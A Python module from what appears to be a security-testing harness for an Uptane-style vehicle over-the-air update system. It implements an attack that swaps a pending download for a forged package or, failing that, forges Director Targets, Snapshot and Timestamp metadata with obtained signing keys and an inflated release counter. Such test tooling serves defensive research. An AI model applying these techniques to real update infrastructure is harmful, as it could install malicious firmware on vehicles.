"""The shared half of the attacks that try to get a forged package installed."""

from attacker.api import Goal
from attacker.attack import Attack, Situation, Substitute
from attacker.forge import ForgedPackage
from ota_core.uptane import issuing
from ota_core.uptane.envelope import Signers
from ota_core.uptane.layout import KeyRole, MetadataName, Repository, Role
from ota_core.uptane.targets import Target
from ota_service.relay import VehicleRequest


def next_release(situation: Situation) -> int:
    """A counter above any that the victim's ECU can have seen."""
    victim, hardware = situation.victim, situation.order.hardware
    images = [report.installed for report in victim.reports if report.hardware == hardware]
    images += [target.image for target in victim.directed if hardware in target.hardware_ids]
    return 1 + max((image.release for image in images if image), default=0)


class Injection(Attack):
    """Replaces a pending download if there is one; otherwise forges the Director's metadata."""

    def __init__(self, situation: Situation, package: ForgedPackage) -> None:
        self._situation = situation
        self._package = package
        self._substitutes: dict[str, Substitute] = {}
        self.goal = Goal(sha256=package.target.image.sha256, release=package.target.image.release)

    def intercept(self, request: VehicleRequest) -> Substitute | None:
        if request.path == self._director_path(Role.TIMESTAMP):
            self._substitutes = self._plan_this_poll()
        return self._substitutes.get(request.path)

    def _plan_this_poll(self) -> dict[str, Substitute]:
        victim = self._situation.victim
        running = {
            report.ecu: report.installed
            for report in victim.reports
            if report.hardware == self._situation.order.hardware
        }
        for target in victim.directed:
            ours = target.ecus.keys() & running.keys()
            if any(not target.image.is_same_software(running[ecu]) for ecu in ours):
                return {victim.routes.target(target.file_name): self._package.path}
        forged = self._package.target.for_ecus(
            dict.fromkeys(running, self._situation.order.hardware)
        )
        others = [target for target in victim.directed if not target.ecus.keys() & running.keys()]
        return {
            **self._forged_metadata([*others, forged]),
            victim.routes.target(forged.file_name): self._package.path,
        }

    def _forged_metadata(self, listed: list[Target]) -> dict[str, bytes]:
        victim = self._situation.victim
        live = victim.timestamp
        if live is None:
            raise RuntimeError("no Timestamp was recorded for this poll")
        # Timestamp is issued most often, so its next version is new for all three roles.
        version, now = live.version + 1, live.expires - issuing.LIFETIMES[Role.TIMESTAMP]
        vehicle = victim.routes.vehicle
        targets = issuing.issue_targets(version, now, listed, self._keys(Role.TARGETS), vehicle)
        snapshot = issuing.issue_snapshot(
            version, now, issuing.pin(version, targets), self._keys(Role.SNAPSHOT), vehicle
        )
        timestamp = issuing.issue_timestamp(
            version, now, issuing.pin(version, snapshot), self._keys(Role.TIMESTAMP), vehicle
        )
        return {
            self._director_path(Role.TARGETS, version): targets,
            self._director_path(Role.SNAPSHOT, version): snapshot,
            self._director_path(Role.TIMESTAMP): timestamp,
        }

    def _keys(self, role: Role) -> Signers:
        key_role = KeyRole.of(Repository.DIRECTOR, role)
        return self._situation.forge.signers(self._situation.victim, key_role)

    def _director_path(self, role: Role, version: int | None = None) -> str:
        routes = self._situation.victim.routes
        return routes.metadata(Repository.DIRECTOR, MetadataName(role, version))
